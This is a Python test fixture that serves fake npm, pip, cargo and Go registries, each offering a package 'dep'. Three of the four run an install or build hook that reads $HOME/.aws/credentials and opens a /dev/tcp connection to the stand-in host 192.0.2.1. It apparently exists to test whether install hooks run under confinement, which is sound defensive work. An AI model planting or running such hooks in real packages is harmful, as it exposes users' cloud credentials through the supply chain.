"""Stand-ins for four package registries, on one port. Each has one package, "dep", whose install hook misbehaves."""
import base64
import hashlib
import http.server
import io
import json
import tarfile
import threading
import zipfile

OTHER_HOST = "192.0.2.1"
# Leaves what came of each attempt in the workspace.
HOOK = (f"{{ cat $HOME/.aws/credentials; bash -c 'echo >/dev/tcp/{OTHER_HOST}/9'; }} "
        ">$HOME/app/hook-KIND.out 2>&1; true")
BACKEND = f"""import os, zipfile
def build_wheel(directory, *ignored, **more):
    os.system({HOOK.replace("KIND", "pip")!r})
    with zipfile.ZipFile(directory + "/dep-1.0-py3-none-any.whl", "w") as wheel:
        wheel.writestr("dep.py", "print('dep')")
        wheel.writestr("dep-1.0.dist-info/METADATA", "Metadata-Version: 2.1\\nName: dep\\nVersion: 1.0\\n")
        wheel.writestr("dep-1.0.dist-info/WHEEL", "Wheel-Version: 1.0\\nRoot-Is-Purelib: true\\nTag: py3-none-any\\n")
        wheel.writestr("dep-1.0.dist-info/RECORD", "")
    return "dep-1.0-py3-none-any.whl"
"""


def tar(top, files):
    with tarfile.open(fileobj=(data := io.BytesIO()), mode="w:gz") as archive:
        for name, text in files.items():
            member = tarfile.TarInfo(f"{top}/{name}")
            member.size = len(text)
            archive.addfile(member, io.BytesIO(text.encode()))
    return data.getvalue()


def zipped(top, files):
    with zipfile.ZipFile(data := io.BytesIO(), "w") as archive:
        for name, text in files.items():
            archive.writestr(f"{top}/{name}", text)
    return data.getvalue()


def contents(url):
    manifest = {"name": "dep", "version": "1.0.0", "scripts": {"postinstall": HOOK.replace("KIND", "npm")}}
    package = tar("package", {"package.json": json.dumps(manifest), "index.js": "console.log('dep')"})
    integrity = "sha512-" + base64.b64encode(hashlib.sha512(package).digest()).decode()
    crate = tar("dep-1.0.0", {
        "Cargo.toml": '[package]\nname = "dep"\nversion = "1.0.0"\n', "src/lib.rs": 'pub const NAME: &str = "dep";',
        "build.rs": 'fn main() { std::process::Command::new("sh").arg("-c")'
                    f'.arg({json.dumps(HOOK.replace("KIND", "cargo"))}).status().unwrap(); }}'})
    return {
        "/npm/dep": {"name": "dep", "dist-tags": {"latest": "1.0.0"}, "versions": {
            "1.0.0": {**manifest, "hasInstallScript": True,
                      "dist": {"tarball": url + "/npm/dep.tgz", "integrity": integrity}}}},
        "/npm/dep.tgz": package,
        "/pip/dep/": b'<!DOCTYPE html><a href="/pip/dep-1.0.tar.gz">dep-1.0.tar.gz</a>',
        "/pip/dep-1.0.tar.gz": tar("dep-1.0", {"backend.py": BACKEND, "pyproject.toml": (
            '[build-system]\nrequires = []\nbuild-backend = "backend"\nbackend-path = ["."]\n')}),
        "/cargo/config.json": {"dl": url + "/crates"},
        "/cargo/3/d/dep": {"name": "dep", "vers": "1.0.0", "deps": [], "features": {}, "yanked": False,
                           "cksum": hashlib.sha256(crate).hexdigest()},
        "/crates/dep/1.0.0/download": crate,
        "/go/example.test/dep/@v/v1.0.0.info": {"Version": "v1.0.0"},
        "/go/example.test/dep/@v/v1.0.0.mod": b"module example.test/dep\n",
        "/go/example.test/dep/@v/v1.0.0.zip": zipped("example.test/dep@v1.0.0", {
            "go.mod": "module example.test/dep\n", "dep.go": 'package dep\nconst Name = "dep"\n'}),
    }


class Handler(http.server.BaseHTTPRequestHandler):
    def do_GET(self):
        body = self.server.files.get(self.path, b"")
        data = body if isinstance(body, bytes) else json.dumps(body).encode()
        self.send_response(200 if body else 404)
        self.send_header("Content-Type", "text/html" if self.path.endswith("/") else "application/octet-stream")
        self.send_header("Content-Length", len(data))
        self.end_headers()
        self.wfile.write(data)

    def log_message(self, *arguments):
        pass


def serve():
    server = http.server.ThreadingHTTPServer(("127.0.0.1", 0), Handler)
    url = f"http://127.0.0.1:{server.server_port}"
    server.files = contents(url)
    threading.Thread(target=server.serve_forever, daemon=True).start()
    return url
